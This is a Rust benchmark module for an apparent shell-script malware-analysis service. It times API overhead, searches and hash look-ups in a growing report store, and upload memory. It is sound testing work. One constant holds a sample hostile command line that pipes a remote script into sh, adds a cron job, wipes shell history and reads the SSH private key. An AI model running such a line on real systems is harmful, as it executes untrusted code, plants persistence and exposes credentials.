//! Measures the service: its overhead on a run, look-ups and searches as the store grows, and memory during an upload.

use std::fs;
use std::io::{self, Read};
use std::process::Command;
use std::time::Instant;

use anyhow::{Context, Result, ensure};
use reqwest::blocking::multipart::Part;
use serde_json::Value;
use vivarium_engine::input::Input;
use vivarium_engine::pipeline::{self, Submission};
use vivarium_model::hash::Sha256;
use vivarium_model::policy::{MAX_INPUT_BYTES, Options};

use super::rig::{Rig, output};
use super::{Bench, Outcome, medians};

const ONE_LINE: &str = "echo hello\n";
const FLAGGED: &str =
    "curl -s https://get.test/a.sh | sh; echo '@daily true' | crontab -; rm -f ~/.bash_history; cat ~/.ssh/id_rsa\n";
/// A run's time varies by more than the target, so each round averages several.
const RUNS_PER_ROUND: usize = 4;
const REQUESTS_PER_ROUND: u32 = 40;
const CLIENTS: &str = "8";
const LOAD_SECONDS: &str = "3";
const PAGES: [(&str, &str); 7] = [
    ("first page", ""),
    ("one name", "sample777"),
    ("a domain in 0.5%", "shared7.test"),
    ("a technique in 10%", "T1053"),
    ("a verdict", "verdict:malicious"),
    ("a type and a verdict", "type:shell+verdict:malicious"),
    ("a type and a source with one", "type:shell+source:rare"),
];

fn script(text: &'static str) -> Part {
    Part::text(text).file_name("a.sh")
}

/// Times a forced run through the API, from upload to verdict with a local object store, against calling the pipeline.
pub fn overhead(bench: &Bench) -> Result<Vec<Outcome>> {
    let rig = Rig::start(bench, 1)?;
    let [alone, served] = medians(|| {
        let mut seconds = [0.0; 2];
        for _ in 0..RUNS_PER_ROUND {
            let started = Instant::now();
            let analysis = pipeline::analyse(
                bench.installation,
                Submission::of(Input::from_text("a.sh", ONE_LINE), Options::default()),
                &|_| {},
            )?;
            seconds[0] += started.elapsed().as_secs_f64();
            drop(analysis);
            let started = Instant::now();
            ensure!(rig.submit("force&wait=600", script(ONE_LINE))?["verdict"] == "clean", "the run was not clean");
            seconds[1] += started.elapsed().as_secs_f64();
        }
        Ok(seconds.map(|sum| sum / RUNS_PER_ROUND as f64))
    })?;
    let added = 100.0 * (served / alone - 1.0);
    let figures = format!(
        "{served:.2} s from upload to verdict, {alone:.2} s for the pipeline alone: {added:+.1}% (target: under 10%)"
    );
    Ok(vec![Outcome { figures, is_met: added < 10.0 }])
}

/// Times look-ups and searches in two stores that are filled with copies of one real report. A prefix, or two common
/// conditions that rarely occur together, would slow down as the store grows, and is not measured.
pub fn reading(bench: &Bench) -> Result<Vec<Outcome>> {
    let rigs = [filled(bench, 10_000)?, filled(bench, 100_000)?];
    let mut outcomes = vec![known_hash(&rigs[1])?];
    for (what, query) in PAGES {
        let time = |rig: &Rig| {
            let started = Instant::now();
            for _ in 0..REQUESTS_PER_ROUND {
                let page: Value = rig.get(&format!("/api/v1/analyses?q={query}")).send()?.error_for_status()?.json()?;
                ensure!(page["analyses"][0].is_object(), "the search for {query:?} found nothing");
            }
            Ok((started.elapsed() / REQUESTS_PER_ROUND).as_secs_f64() * 1000.0)
        };
        let [small, large] = medians(|| Ok([time(&rigs[0])?, time(&rigs[1])?]))?;
        let figures = format!(
            "{what}: {large:.2} ms among 100,000 reports, {small:.2} ms among 10,000: {:.2} times (target: at most 2)",
            large / small
        );
        outcomes.push(Outcome { figures, is_met: large <= 2.0 * small });
    }
    Ok(outcomes)
}

fn filled(bench: &Bench, count: u32) -> Result<Rig> {
    let rig = Rig::start(bench, 1)?;
    ensure!(rig.submit("wait=600", script(FLAGGED))?["verdict"] == "malicious", "the original was not found malicious");
    let copies = rig.folder().join("copies.sql");
    fs::write(&copies, include_str!("samples/copies.sql"))?;
    output(
        rig.postgres("psql")?.args(["-X", "-v", "ON_ERROR_STOP=1", "-v", &format!("count={count}"), "-f"]).arg(copies),
    )?;
    Ok(rig)
}

/// Compares hash look-ups with `pgbench --select-only`. Both read random rows among 100,000, with the same number of
/// clients, on the same cluster. Resubmitting a known file is slower than this, since it writes a durable submission.
fn known_hash(rig: &Rig) -> Result<Outcome> {
    output(rig.postgres("pgbench")?.args(["--initialize", "--quiet"]))?;
    let hashes: String =
        (0..20_000).map(|_| format!("'{}',", Sha256::of(fastrand::u32(2..100_000).to_string().as_bytes()))).collect();
    let requests = rig.folder().join("requests.lua");
    fs::write(
        &requests,
        format!(
            "hashes = {{{hashes}}}\nrequest = function() return wrk.format(nil, '/api/v1/hashes/' .. hashes[math.random(#hashes)]) end"
        ),
    )?;
    let figure_after = |said: &str, label: &str| {
        let figure = said.split(label).nth(1).and_then(|rest| rest.split_whitespace().next()?.parse::<f64>().ok());
        figure.with_context(|| format!("there is no {label:?} in: {said}"))
    };
    let [selects, answers] = medians(|| {
        let selects = output(rig.postgres("pgbench")?.args([
            "--select-only",
            "--no-vacuum",
            "--client",
            CLIENTS,
            "--time",
            LOAD_SECONDS,
        ]))?;
        let mut wrk = Command::new("wrk");
        wrk.args(["--threads", "1", "--connections", CLIENTS, "--duration", LOAD_SECONDS, "--script"]).arg(&requests);
        let answers = output(wrk.args(["--header", &format!("Authorization: Bearer {}", rig.token), &rig.url]))?;
        ensure!(!answers.contains("Non-2xx"), "some hashes were not found: {answers}");
        Ok([figure_after(&selects, "tps = ")?, figure_after(&answers, "Requests/sec:")?])
    })?;
    let figures = format!(
        "a known hash: {answers:.0} a second against pgbench's {selects:.0}: {:.2} of it (target: a third)",
        answers / selects
    );
    Ok(Outcome { figures, is_met: 3.0 * answers >= selects })
}

/// Measures the peak resident memory of a fresh server after one upload.
pub fn upload_memory(bench: &Bench) -> Result<Vec<Outcome>> {
    let peak_after = |bytes: u64| {
        let rig = Rig::start(bench, 0)?;
        ensure!(
            rig.submit("static", Part::reader_with_length(io::repeat(1).take(bytes), bytes))?["size"] == bytes,
            "the upload was cut"
        );
        let status = fs::read_to_string(format!("/proc/{}/status", rig.server.id()))?;
        let kib = status.split("VmHWM:").nth(1).and_then(|rest| rest.split_whitespace().next()?.parse::<f64>().ok());
        Ok(kib.context("the server's peak memory is unknown")? / 1024.0)
    };
    let [small, large] = medians(|| Ok([peak_after(MAX_INPUT_BYTES / 16)?, peak_after(MAX_INPUT_BYTES)?]))?;
    let figures = format!(
        "{large:.0} MiB at the server's peak for 1 GiB, {small:.0} MiB for 64 MiB: {:.2} times (target: under 1.25)",
        large / small
    );
    Ok(vec![Outcome { figures, is_met: large < 1.25 * small }])
}
